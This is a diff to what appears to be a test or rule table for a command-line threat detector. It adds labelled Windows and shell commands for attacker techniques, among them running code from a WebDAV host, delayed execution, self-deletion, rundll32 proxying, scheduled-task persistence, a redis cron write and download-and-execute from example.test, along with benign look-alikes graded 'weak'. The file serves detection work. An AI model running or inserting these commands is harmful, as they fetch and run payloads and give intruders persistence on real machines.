@@ -22,6 +22,12 @@ run_from_web_folder           cmd  net use W: https://example.test/w & W:\go.bat
 run_from_web_folder           cmd  net use W: \\example.test@8080\w && wscript W:\go.js
 run_from_web_folder           cmd  start \\example.test@SSL\w\go.exe
 run_from_web_folder           cmd  rundll32 \\example.test\DavWWWRoot\a.dll,Go
+long_wait_then_run            cmd  timeout /t 60 & %appdata%\q.exe
+long_wait_then_run            cmd  ping -n 120 127.0.0.1 >nul & start C:\ProgramData\q.exe
+ping_then_delete              cmd  timeout /t 5 /nobreak & del C:\Users\ann\q.exe
+program_disguised             cmd  copy /b C:\ProgramData\part*.dat C:\ProgramData\q.dll
+rundll32_proxy                cmd  rundll32 C:\ProgramData\Cache\icons.dat
+scheduled_script              cmd  schtasks /create /sc minute /tn a /tr C:\Users\ann\Downloads\q.exe
 database_runs_command         sh   redis-cli config set dir /var/spool/cron
 made_executable_and_run       sh   cd /var/tmp/work && chmod 755 go.sh && ./go.sh
 dropped_program_run           sh   cd /tmp && chmod +x Zr81 && bash -c ./Zr81
@@ -93,6 +99,9 @@ download_and_execute          sh   cd /tmp; wget http://example.test/k.sh; sh k.
 
 # The highest grade that it may show, a shell and its command.
 LOOK_ALIKES = r"""
+weak    cmd  ping -n 3 127.0.0.1 & %temp%\app.exe
+weak    cmd  timeout /t 60 & %temp%\setup.exe
+weak    cmd  copy /b a.txt+b.txt C:\ProgramData\all.txt
 weak    sh   exec 3<>/dev/tcp/localhost/8080 && echo -e "GET /up HTTP/1.0\n" >&3 && read line <&3 && echo "$line"
 weak    sh   exec 3<>/dev/tcp/db/5432; read -t 1 answer <&3
 weak    sh   cat 3<>/dev/tcp/127.0.0.1/80 <&3
